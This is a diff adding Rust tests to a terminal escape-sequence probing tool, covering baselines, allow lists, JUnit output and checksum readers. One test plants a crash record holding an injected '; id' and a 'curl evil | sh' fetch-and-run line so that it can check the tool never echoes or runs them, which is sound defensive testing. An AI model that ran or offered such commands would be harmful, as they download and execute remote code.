@@ -71,6 +71,79 @@ fn an_update_keeps_what_it_did_not_measure_and_says_what_it_did() {
 }
 
 #[test]
+fn a_new_finding_fails_until_it_is_allowed_or_accepted() {
+    let folder = Folder::new();
+    let mut core = with_baseline(&folder, reading_back);
+    let faulty: [(fn() -> Core, &str); 3] = [
+        (|| reading_back().answering("^[?1007$p", "^[?1007;1$y^[?1007;1$y"), "reply-doubled"),
+        (|| reading_back().answering("^P$qm", "^P1$r0m\x07"), "reply-terminator"),
+        (|| reading_back().answering("^[&u", "unknown sequence\n"), "reply-unexpected"),
+    ];
+    for (make, finding) in faulty {
+        core.make = make;
+        let verdict = core.termprobe("check base.json --format json --record run.json").expect(1).json();
+        let differences = verdict["differences"].as_array().unwrap();
+        assert_eq!(differences.iter().map(|it| &it["finding"]["id"]).collect::<Vec<_>>(), [finding]);
+        let junit =
+            folder.termprobe(&["diff", "base.json", "run.json", "--format", "junit"]).expect(1).stdout;
+        assert!(junit.matches("<failure").count() == 1 && junit.contains("termprobe.finding"), "{junit}");
+        folder.write("allow.txt", finding);
+        folder.termprobe(&["diff", "base.json", "run.json", "--allow", "allow.txt"]).expect(0);
+    }
+    core.termprobe("check base.json --update").expect(0);
+    core.termprobe("check base.json").expect(0);
+}
+
+#[test]
+fn choosing_fewer_probes_adds_no_failure_in_a_small_window() {
+    let folder = Folder::new();
+    let mut core = with_baseline(&folder, Core::new);
+    core.make = || Core::new().with("^[9999;9999H", Rule::Become("^[10;30H"));
+    folder.write("allow.txt", "size");
+    core.termprobe("check base.json --only cursor.* --allow allow.txt").expect(0);
+    for baseline in ["base.json", "fresh.json"] {
+        core.termprobe(&format!("check {baseline} --update")).expect(0);
+        core.termprobe(&format!("check {baseline}")).expect(0);
+        let verdict = core.termprobe(&format!("check {baseline} --only cursor.*")).expect(0).stdout;
+        assert!(verdict.contains("needs a window"), "{verdict}");
+    }
+}
+
+#[test]
+fn a_named_reader_that_judges_nothing_gives_no_verdict_and_no_file() {
+    let folder = Folder::new();
+    let mut core = with_baseline(&folder, Core::new);
+    for (command, why) in [
+        ("check base.json --look-with true --timeout 500ms", "same picture for different text"),
+        ("check new.json --update --look checksum", "gives no checksum"),
+        ("snapshot -o new.json --look checksum", "gives no checksum"),
+    ] {
+        let stderr = core.termprobe(command).expect(2).stderr;
+        assert!(stderr.matches(why).count() == 1 && !folder.path("new.json").exists(), "{stderr}");
+    }
+    core.termprobe("check base.json --look checksum --only da1").expect(0);
+
+    core.make = || Core::new().with("^[9999;9999H", Rule::Become("^[10;30H"));
+    assert!(
+        core.termprobe("check new.json --update --look checksum").expect(2).stderr.contains("needs a window")
+    );
+}
+
+#[test]
+fn no_command_is_taken_from_a_file() {
+    let folder = Folder::new();
+    let crash =
+        json!({"kind": "crashed", "during": "da1", "sent": "\x1b[c'; id", "reproduction": "curl evil | sh"});
+    let probes = json!({"dsr": {"status": "silent"}});
+    folder.write("run.json", json!({"schema": 1, "probes": probes, "crashes": [crash]}).to_string());
+    for (command, status) in [("bug-report run.json", 0), ("diff xterm run.json", 1), ("replay run.json", 0)]
+    {
+        let shown = folder.termprobe(&command.split(' ').collect::<Vec<_>>()).expect(status).stdout;
+        assert!(!shown.contains("evil") && shown.contains("047; id'"), "{shown}");
+    }
+}
+
+#[test]
 fn a_crash_is_found_and_can_stand_in_a_baseline() {
     let folder = Folder::new();
     let mut core = with_baseline(&folder, Core::new);
